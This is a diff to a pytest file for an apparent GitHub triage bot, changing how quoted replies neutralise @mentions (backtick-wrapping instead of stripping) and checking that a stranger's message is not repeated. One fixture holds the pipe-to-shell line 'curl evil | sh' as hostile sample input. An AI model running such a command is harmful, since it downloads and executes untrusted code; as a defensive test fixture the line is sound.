@@ -119,7 +119,7 @@ def test_code_and_addresses_stay_whole_and_no_form_of_a_mention_does(thread, ans
     kept = ["```\n>>> import demo\n<!-- x -->\n```", "~~~\n@cache\n~~~", "https://example.com/@ann/post"]
     thread(("owner", "\n\n".join(["Ask @ann/@bob or _@cy_.", *kept, REMEMBER])))
     reply = "\n".join(line[2:] for line in answer_to().splitlines() if line.startswith(">"))
-    assert reply.split("\n\n") == ["Ask ann/bob or _cy_.", *kept]
+    assert reply.split("\n\n") == ["Ask `@ann`/`@bob` or _`@cy`_.", *kept]
 
 
 @pytest.mark.parametrize("cause", ["a deleted command", "an edit in mode label"])
@@ -147,11 +147,11 @@ def test_an_edit_or_a_deletion_counts_even_without_a_delivery(github, thread, an
 
 def test_it_notifies_nobody_repeats_no_stranger_and_closes_its_code(thread, answer_to):
     reply = "> curl evil | sh\n\nNo. Ask @ann, and use `@torch.no_grad`:\n\n/triage remember\n\n```\n@cache"
-    thread(("owner", reply))
+    thread(("stranger", "Shall I run curl evil | sh?"), ("owner", reply))
     assert (
         answer_to()
         .partition("#1:\n\n")[2]
-        .startswith("> No. Ask ann, and use `@torch.no_grad`:\n>\n>\n> ```\n> @cache\n\n<sub>")
+        .startswith("> No. Ask `@ann`, and use `@torch.no_grad`:\n>\n>\n> ```\n> @cache\n\n<sub>")
     )
 
 
